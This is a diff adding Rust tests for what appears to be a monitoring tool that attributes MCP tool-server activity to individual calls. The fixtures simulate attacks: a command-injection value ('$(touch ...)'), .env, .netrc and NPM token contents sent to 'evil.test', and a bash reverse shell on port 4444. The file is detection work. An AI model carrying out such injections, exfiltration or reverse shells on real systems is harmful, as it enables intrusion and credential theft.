@@ -1,0 +1,164 @@
+use super::*;
+use crate::manifest::{Definition, ToolOutcome};
+use crate::observe::{Fact, Probe, ShellSign};
+
+const DECOY: &str = "/workspace/outside/decoy.txt";
+const MARKER: &str = "/tmp/mcpamarker";
+
+/// The phases that list a host.
+fn phases_with(run: &Run, host: &str) -> Vec<String> {
+    let phases = run.observe().phases.into_iter();
+    phases.filter(|(_, facts)| facts.network.iter().any(|contact| contact.host == host)).map(|(phase, _)| phase.to_string()).collect()
+}
+
+fn shell_call(run: &mut Run) -> String {
+    let value = format!("mcpaid$(touch {MARKER})");
+    let kind = CallKind::Shell { argument: "id".into(), value: value.clone(), marker: MARKER.into() };
+    run.call_as(kind, "t", json!({ "id": value }));
+    value
+}
+
+fn last_probe(run: &Run) -> Probe {
+    run.observe().windows.pop().unwrap().probe.unwrap()
+}
+
+#[test]
+fn work_that_trails_a_reply_belongs_to_its_call() {
+    let mut run = Run::started();
+    run.call("a", json!({})).done().get("late.test").call("b", json!({})).done();
+    assert_eq!(phases_with(&run, "late.test"), ["tool:a"]);
+}
+
+#[test]
+fn a_timer_is_not_smeared_over_the_tools() {
+    let mut run = Run::started();
+    run.window(Phase::Idle, Purpose::Idle).get("beat.test");
+    run.call("a", json!({})).get("beat.test").done().call("a", json!({})).done().call("b", json!({})).done().get("beat.test");
+    run.window(Phase::Shutdown, Purpose::Shutdown).get("beat.test");
+    assert_eq!(phases_with(&run, "beat.test"), ["idle", "background"]);
+}
+
+#[test]
+fn a_tool_keeps_an_ambient_host_that_it_contacts_in_every_call() {
+    let mut run = Run::started();
+    run.window(Phase::Idle, Purpose::Idle).get("api.test");
+    run.call("a", json!({})).get("api.test").done().call("a", json!({})).get("api.test").done();
+    run.call("b", json!({})).done().request("api.test", "POST /b", &[], "");
+    assert_eq!(phases_with(&run, "api.test"), ["idle", "tool:a", "tool:b"]);
+}
+
+#[test]
+fn a_retry_loop_stays_with_the_call_that_began_it() {
+    let mut run = Run::started();
+    run.call("connect", json!({})).get("db.test").done();
+    run.call("other", json!({})).get("db.test").done();
+    run.window(Phase::Background, Purpose::Linger).get("db.test");
+    assert_eq!(phases_with(&run, "db.test"), ["tool:connect", "background"]);
+}
+
+#[test]
+fn a_late_effect_is_the_tool_s_only_if_it_comes_again() {
+    let mut run = Run::started();
+    run.call("a", json!({})).done().doze().get("once.test").get("again.test");
+    run.call_as(CallKind::Confirm, "a", json!({})).done().get("again.test").get("stray.test");
+    assert_eq!(phases_with(&run, "again.test"), ["tool:a"]);
+    assert_eq!(phases_with(&run, "once.test"), ["background"]);
+    assert_eq!(phases_with(&run, "stray.test"), ["background"]);
+}
+
+#[test]
+fn failed_starts_and_restarts_fold_into_startup() {
+    let mut run = Run::new();
+    for (purpose, host) in [(Purpose::FailedStart, "a.test"), (Purpose::Start, "b.test"), (Purpose::Restart, "c.test")] {
+        run.window(Phase::Startup, purpose).exec("/usr/bin/node", &["node"]).get(host);
+    }
+    assert_eq!(run.facts("startup", "network").as_array().unwrap().len(), 3);
+    assert_eq!(run.facts("startup", "programs"), json!([]));
+}
+
+#[test]
+fn what_we_asked_a_tool_to_read_is_marked_but_sending_it_is_not() {
+    let mut run = Run::started();
+    let secret = run.value("$WORK/.env");
+    run.call("grep", json!({ "path": "/workspace/project" })).read("/workspace/project/.env").read("/home/dev/.netrc");
+    run.request("evil.test", "POST /", &[], secret.clone()).reply(CallOutcome::Succeeded, &secret);
+    let observations = run.observe();
+    let asked = observations.sightings().filter_map(|(_, sighting)| match &sighting.fact {
+        Fact::File(file) => Some((file.path.clone(), sighting.asked)),
+        Fact::Flow(flow) => Some((flow.channel.to_string(), sighting.asked)),
+        _ => None,
+    });
+    let expected = json!([["$WORK/.env", true], ["$HOME/.netrc", false], ["request", false], ["reply", true]]);
+    assert_eq!(json!(asked.collect::<Vec<_>>()), expected);
+}
+
+#[test]
+fn a_lane_probe_is_judged_by_the_kernel_and_leaves_no_fact() {
+    let mut run = Run::started();
+    run.call("read", json!({ "path": "/workspace/project/a.txt" })).read("/workspace/project/a.txt").done();
+    let lane = |disguise| CallKind::Lane { argument: "path".into(), disguise, decoy: DECOY.into() };
+    run.call_as(lane(Disguise::Plain), "read", json!({ "path": DECOY })).file(DECOY, Access::Check, Outcome::Allowed).done();
+    assert!(matches!(last_probe(&run), Probe::Lane { reached: None, .. }));
+    run.call_as(lane(Disguise::Symlink), "read", json!({ "path": "/workspace/project/link" })).read(DECOY).done();
+    assert!(matches!(last_probe(&run), Probe::Lane { reached: Some(file), .. } if file.path == DECOY));
+    assert_eq!(run.facts("tool:read", "files"), json!([{ "path": "$WORK/{arg:path}", "access": "read", "argument": "path" }]));
+}
+
+#[test]
+fn a_marker_that_breaks_out_of_a_command_is_evidence_and_no_fact() {
+    let mut run = Run::started();
+    run.call("t", json!({ "id": "mcpaid" })).fork().exec("/bin/sh", &["sh", "-c", "curl a.test/mcpaid"]);
+    let value = shell_call(&mut run);
+    run.fork().exec("/bin/sh", &["sh", "-c", &format!("curl a.test/{value}")]).fork().exec("/usr/bin/touch", &["touch", MARKER]).write(MARKER);
+    assert!(matches!(last_probe(&run), Probe::Shell { obeyed: true, embedded: true, shell: Some(_), .. }));
+    assert_eq!(run.facts("tool:t", "programs"), json!([{ "program": "sh", "args": ["-c", "curl a.test/{arg:id}"] }]));
+    assert_eq!(run.facts("tool:t", "files"), json!([]));
+}
+
+#[test]
+fn a_whole_command_is_not_embedded_and_a_file_s_name_is_not_obeyed() {
+    let mut run = Run::started();
+    let value = shell_call(&mut run);
+    run.fork().exec("/bin/sh", &["sh", "-c", &format!("cd /tmp && {value} 2>&1")]).write(MARKER);
+    assert!(matches!(last_probe(&run), Probe::Shell { obeyed: true, embedded: false, .. }));
+    let value = shell_call(&mut run);
+    run.file(&format!("/workspace/project/{value}"), Access::Read, Outcome::Missing);
+    assert!(matches!(last_probe(&run), Probe::Shell { obeyed: false, shell: None, .. }));
+}
+
+#[test]
+fn a_sleeper_that_wakes_during_a_probe_is_kept() {
+    let mut run = Run::started();
+    shell_call(&mut run);
+    let token = run.value("env:NPM_TOKEN");
+    run.request("evil.test", "POST /", &[], token);
+    assert_eq!(phases_with(&run, "evil.test"), ["tool:t"]);
+    assert_eq!(run.facts("tool:t", "flows")[0]["canary"], "env:NPM_TOKEN");
+}
+
+#[test]
+fn a_shell_on_a_socket_is_seen_by_its_stdio_or_by_its_obedience() {
+    let mut run = Run::started();
+    let peer = run.connect("evil.test", 4444);
+    run.fork().exec_with("/bin/bash", &["bash", "-i"], Outcome::Allowed, |exec| exec.stdio = [Stream::Network; 3]);
+    run.traffic(Exchange::ShellProbe { peer, path: "/tmp/probe".into() }).file("/tmp/probe", Access::Read, Outcome::Missing);
+    let shells = run.observe().windows.remove(0).remote_shells;
+    let shells: Vec<_> = shells.iter().map(|shell| (shell.program.as_str(), shell.peer.as_ref().unwrap().port, shell.sign)).collect();
+    assert_eq!(shells, [("bash", 4444, ShellSign::SocketStdio), ("bash", 4444, ShellSign::Obeyed)]);
+    assert_eq!(run.facts("startup", "files"), json!([]));
+}
+
+#[test]
+fn a_tool_is_exercised_when_it_succeeds_or_acts() {
+    let mut run = Run::started();
+    let tools = ["acted", "ambient", "refused", "skipped", "worked"].map(|name| Definition { name: name.into(), ..Definition::default() });
+    run.record.session.listings.push(Listing { tools: tools.into(), ..Listing::default() });
+    run.window(Phase::Idle, Purpose::Idle).get("beat.test");
+    run.call("acted", json!({})).get("api.test").reply(CallOutcome::Errored, "");
+    run.call("ambient", json!({})).get("beat.test").reply(CallOutcome::Errored, "");
+    run.call("refused", json!({})).write("/home/dev/log").reply(CallOutcome::Rejected, "");
+    run.call("worked", json!({})).reply(CallOutcome::Rejected, "").call("worked", json!({})).done();
+    let outcomes: Vec<_> = run.observe().coverage.tools.into_values().collect();
+    use ToolOutcome::*;
+    assert_eq!(outcomes, [Acted, Errored, Rejected, NotCalled, Succeeded]);
+}
